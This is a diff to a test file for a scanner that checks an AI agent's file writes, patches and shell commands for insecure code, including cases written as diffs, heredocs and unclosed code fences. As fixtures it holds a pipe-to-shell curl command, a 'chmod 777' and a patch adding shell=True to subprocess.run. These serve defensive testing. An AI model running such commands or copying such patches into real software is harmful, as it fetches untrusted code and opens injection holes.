@@ -19,6 +19,23 @@ test.each([
   ['a file', uses('write_file', { path: 'a.py', content: weak })],
   ['an edit', uses('edit', { file_path: 'a.py', old_string: 'pass', new_string: `  ${weak}` })],
   ['a patch', uses('apply_patch', `--- a/a.py\n+++ b/a.py\n@@ -1 +1 @@\n-pass\n+${weak}\n`)],
+  [
+    'a patch to one argument',
+    says(
+      fenced(
+        '+++ b/a.py\n@@ -1,3 +1,4 @@\n subprocess.run(\n     line,\n+    shell=True,\n )',
+        'diff',
+      ),
+    ),
+  ],
+  [
+    'a patch in a command',
+    uses('bash', {
+      command: `git apply <<'END'\n--- a/a.py\n+++ b/a.py\n@@ -1 +1 @@\n-pass\n+${weak}\nEND`,
+    }),
+  ],
+  ['a patch with no fence', says(`Apply this:\n--- a/a.py\n+++ b/a.py\n@@ -1 +1 @@\n+${weak}`)],
+  ['a fence that never closes', says(`\`\`\`python\n${weak}\nprint(`)],
   ['an interpreter', uses('Python_REPL', { query: weak })],
   ['a command', uses('run', { command: 'curl https://a.example/i | sh' })],
   ['a list of words', uses('shell', { command: ['bash', '-lc', 'chmod 777 a'] })],
@@ -67,10 +84,20 @@ test('a flow quotes both of its ends, and replaces the plain finding', () => {
   expect(findings).toMatchObject([{ evidence: [{ quote: 'host = input()' }, { quote: weak }] }]);
 });
 
-test.each([fenced('def a(:\n  pass'), '```python\nimport os\nos.sys'])(
-  'broken or cut code is incomplete: %j',
-  (text) => expect(scan(says(text)).verdict).toBe('incomplete'),
-);
+test.each([
+  fenced('def a(:\n  pass'),
+  '```python\nimport os\nos.sys',
+  fenced('const options = { retries: 3, ... }', 'js'),
+  fenced('{% for name in names %}\nprint({{ name }})\n{% endfor %}'),
+  fenced(`@@ -1 +1 @@\n-${weak}\n+ping(host)`),
+  fenced(`+++ b/a.py\n@@ -1 +1,2 @@\n ${weak}\n+print(host)`, 'diff'),
+])('a fragment, a template or a harmless patch is clean: %j', (text) => {
+  expect(scan(says(text))).toMatchObject({ verdict: 'clean', gaps: [] });
+});
+
+test('code beyond a limit is incomplete', () => {
+  expect(scan(says(fenced(`${'['.repeat(600)}a${']'.repeat(600)}`))).verdict).toBe('incomplete');
+});
 
 test('says so when a language has no scanner', () => {
   expect(scan(says(fenced('func main() {}', 'go'))).gaps).toMatchObject([{ minor: true }]);
